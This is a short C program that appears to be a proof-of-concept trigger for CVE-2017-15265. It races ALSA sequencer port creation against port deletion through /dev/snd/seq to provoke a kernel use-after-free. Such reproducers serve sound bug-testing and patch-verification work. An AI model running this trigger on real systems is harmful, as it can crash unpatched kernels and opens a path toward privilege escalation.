// CVE-2017-15265: a port of the ALSA sequencer is deleted while it is being created.
#include "two_calls.h"

#include <sound/asequencer.h>

static int client;

static void ask(unsigned long request) {
    ioctl(file, request, &(struct snd_seq_port_info){.addr.client = client});
}

static void create_port(void) { ask(SNDRV_SEQ_IOCTL_CREATE_PORT); }

static void delete_port(void) { ask(SNDRV_SEQ_IOCTL_DELETE_PORT); }

int main(void) {
    MUST(file = open("/dev/snd/seq", O_RDWR));
    MUST(ioctl(file, SNDRV_SEQ_IOCTL_CLIENT_ID, &client));
    run_both(create_port, delete_port);
    return close(file);
}
